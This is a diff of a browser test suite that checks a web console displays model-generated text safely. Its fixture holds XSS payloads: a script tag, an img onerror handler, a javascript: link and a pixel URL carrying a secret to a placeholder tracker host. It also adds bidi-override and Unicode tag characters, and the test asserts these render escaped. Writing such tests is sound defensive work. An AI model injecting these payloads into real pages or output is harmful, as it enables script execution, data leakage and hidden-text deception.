@@ -60,7 +60,7 @@ const HOSTILE = [
   '<img src=x onerror="window.ran = 1"><script>window.ran = 1</script>',
   '![pixel](http://tracker.invalid/p.png?secret=1)',
   '[script](javascript:window.ran=1) [inside](/console/access) [outside](https://example.invalid/page)',
-  '**bold** and \u202Ereversed',
+  '**bold** and \u202Ereversed, &#x202E;escaped, \u{E0041}tagged',
 ].join('\n\n');
 
 it("keeps a model's text as text on every page that shows it", async () => {
@@ -81,7 +81,9 @@ it("keeps a model's text as text on every page that shows it", async () => {
     await page.goto(path);
     const markdown = page.locator('.markdown', { has: page.locator('strong') }).first();
     await sees(markdown, 'Image not loaded: pixel');
-    expect(await markdown.innerText()).toMatch(/<script>window.ran = 1<\/script>[^]*⟨U\+202E⟩reversed/);
+    expect(await markdown.innerText()).toMatch(
+      /<script>window.ran = 1<\/script>[^]*⟨U\+202E⟩reversed, ⟨U\+202E⟩escaped, ⟨U\+E0041⟩tagged/,
+    );
     expect(
       await markdown
         .locator('a')
